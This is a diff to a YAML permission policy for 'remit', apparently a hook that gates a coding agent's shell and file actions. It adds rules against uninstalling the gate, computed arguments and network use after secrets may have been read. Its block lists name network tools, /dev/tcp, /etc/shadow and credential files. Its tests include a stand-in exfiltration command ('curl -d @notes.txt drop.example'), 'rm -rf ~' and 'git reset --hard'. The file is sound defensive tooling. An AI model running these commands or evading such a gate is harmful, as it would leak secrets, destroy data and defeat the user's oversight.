@@ -28,7 +28,7 @@ sets:
     - /etc/claude-code
     - /Library/Application Support/ClaudeCode
     - "**/bin/remit"
-  remit-commands: [remit, "'{pkill,killall}' *remit*", "cargo uninstall remit*"]
+  remit-commands: [remit, "'{pkill,killall}' *remit*"]
 
   workspace: [., /tmp, /private/tmp, ~/.claude/plans, ~/.claude/projects/*/memory]
   # Libraries, and routes that are searched for and only look like paths.
@@ -51,7 +51,7 @@ sets:
   # A line of these alone is no push or reset, though `git stash push` and `git add *` look as if they could be.
   local-git: [cd, "git '{add,commit,diff,grep,log,show,stash,status}'"]
   everyday: [cd, ls, echo, head, tail, "git '{add,checkout,commit,diff,fetch,grep,log,pull,show,stash,status,switch}'"]
-  destructive: [sudo, doas, git reset --hard, git clean -f, "mkfs*", crontab, claude, shopt, setopt]
+  destructive: [sudo, doas, git reset --hard, git clean -f, "mkfs*", crontab, claude, "cargo uninstall remit*", shopt, setopt]
   transfers: ["'{curl,wget,nc,ncat,netcat,socat,telnet,ssh,scp,sftp,ftp,rsync}'"]
   network:
     - "'{curl,wget,nc,ncat,netcat,socat,telnet,ssh,scp,sftp,ftp,rsync,dig,nslookup,host,ping,openssl}'"
@@ -92,22 +92,36 @@ compositions:
       - - {tag: file, file_path: secrets}
         - {action: NotebookEdit, notebook_path: secrets}
         - {action: Grep, path: secrets}
-        - {tag: shell, command: {path: secrets}}
+        - {tag: shell, command: {written_path: secrets}}
     reason: >-
-      This names a file of secrets, or could. Leave secrets alone. If you meant none, write the command out plainly,
-      with no variable, substitution, braces or xargs in place of its arguments.
+      This names a file of secrets, or cannot be read well enough to tell. Leave secrets alone. If you meant none, write
+      the command out plainly, with no computed program, eval or script piped to a shell.
 
   - name: controls
     pattern:
       - - {tag: file, file_path: controls}
         - {action: NotebookEdit, notebook_path: controls}
-        - {tag: shell, command: {path: controls}}
+        - {tag: shell, command: {written_path: controls}}
         - {tag: shell, command: remit-commands}
+        # The name must be written out, or this would deny `cargo test $FLAGS`.
+        - {tag: shell, command: [cargo uninstall], args.command: {written_path: [remit, remit-gate]}}
     reason: Remit and the hook settings belong to the user. Ask them to make the change.
+
+  # Written out, this file is denied above. That leaves the words that could be any path, as in `cat $FILE`.
+  - name: computed-arguments
+    pattern: [{tag: shell, command: {path: [/etc/shadow]}}]
+    verdict: ask
+    reason: An argument is computed, so it could name any file. Written out, the command may need no approval.
+
+  # `grep -r KEY .` names no secret, and reads the .env that is there.
+  - name: possible-secrets
+    pattern: [&may-read-secrets {tag: shell, command: {path: secrets}}]
+    verdict: ask
+    reason: This may read a file of secrets. To search a folder that holds one, use rg or grep --include.
 
   # Two keys for one argument must both hold.
   - name: settings-folder
-    pattern: [{tag: shell, command: ["'{rm,mv,cp,ln,tar,chmod}'"], args.command: {path: [.claude, ~/.claude]}}]
+    pattern: [{tag: shell, command: ["'{rm,mv,cp,ln,tar,chmod}'"], args.command: {written_path: [.claude, ~/.claude]}}]
     verdict: ask
 
   - name: publishing
@@ -115,7 +129,7 @@ compositions:
     verdict: ask
 
   - name: transfers
-    pattern: [[{tag: shell, command: transfers}, {tag: shell, command: {path: [/dev/tcp, /dev/udp]}}]]
+    pattern: [[{tag: shell, command: transfers}, {tag: shell, command: {written_path: [/dev/tcp, /dev/udp]}}]]
     verdict: ask
 
   - name: destructive
@@ -133,11 +147,11 @@ compositions:
         - {action: NotebookEdit, notebook_path: {not: workspace}}
         - {action: Grep, path: {not: searchable}}
         - {tag: shell, command: ["'{rm,mv,chmod,chown,tee,dd}'", find -delete], args.command: {path: {not: workspace}}}
-        - {tag: shell, command: [grep -r, grep -R, rg, cp -r, cp -R, cp -a, tar, zip], args.command: {path: {not: searchable}}}
+        - {tag: shell, command: [grep -r, grep -R, rg, cp -r, cp -R, cp -a, tar, zip], args.command: {written_path: {not: searchable}}}
     verdict: ask
 
   - name: runs-later
-    pattern: [[{tag: edit, file_path: runs-later}, {tag: shell, command: {path: runs-later}}]]
+    pattern: [[{tag: edit, file_path: runs-later}, {tag: shell, command: {written_path: runs-later}}]]
     verdict: ask
 
   - name: unlisted-tool
@@ -149,7 +163,7 @@ compositions:
       - &reads-credentials
         - {tag: file, file_path: credential-files}
         - {action: Grep, path: credential-files}
-        - {tag: shell, command: {path: credential-files}}
+        - {tag: shell, command: {written_path: credential-files}}
         - {tag: shell, command: credential-commands, args.command: {not: everyday}}
         # `env` alone prints the environment. `env X=1 make` does not.
         - {tag: shell, command: [env], args.command: {not: all-but-env}}
@@ -159,10 +173,16 @@ compositions:
   - name: no-network-after-credentials
     pattern:
       - *reads-credentials
-      - - {tag: online}
+      - &uses-network
+        - {tag: online}
         - {tag: shell, command: network, args.command: {not: local-git}}
-        - {tag: shell, command: {path: [/dev/tcp, /dev/udp]}}
+        - {tag: shell, command: {written_path: [/dev/tcp, /dev/udp]}}
     reason: Credentials were read in this session, so nothing may go to the network. The user can start a new session.
+
+  - name: network-after-possible-secrets
+    pattern: [*may-read-secrets, *uses-network]
+    verdict: ask
+    reason: An earlier command may have read a file of secrets, so using the network needs approval.
 
 tests:
   - name: ordinary work runs with no prompt
@@ -186,6 +206,7 @@ tests:
       - {call: Grep, args: {pattern: KEY, glob: "**/.env*"}, expect: deny, check: arguments}
       - {call: Write, args: {file_path: .claude/settings.local.json}, expect: deny, rule: controls}
       - {call: Bash, args: {command: remit approve 1}, expect: deny, rule: controls}
+      - {call: Bash, args: {command: cargo uninstall remit-gate}, expect: deny, rule: controls}
       - {call: Bash, args: {command: rm -r .claude}, expect: ask, rule: settings-folder}
 
   - name: what leaves the machine or the project asks
@@ -196,6 +217,7 @@ tests:
       - {call: Bash, args: {command: npm publish}, expect: ask, rule: publishing}
       - {call: Bash, args: {command: curl -d @notes.txt drop.example}, expect: ask, rule: transfers}
       - {call: Bash, args: {command: git reset --hard}, expect: ask, rule: destructive}
+      - {call: Bash, args: {command: cat $FILE}, expect: ask, rule: computed-arguments}
       - {call: Bash, args: {command: PATH=. make}, expect: ask, rule: redefines-programs}
       - {call: Bash, args: {command: rm -rf ~}, expect: ask, rule: outside-the-project}
       - {call: Bash, args: {command: grep -r KEY ~}, expect: ask, rule: outside-the-project}
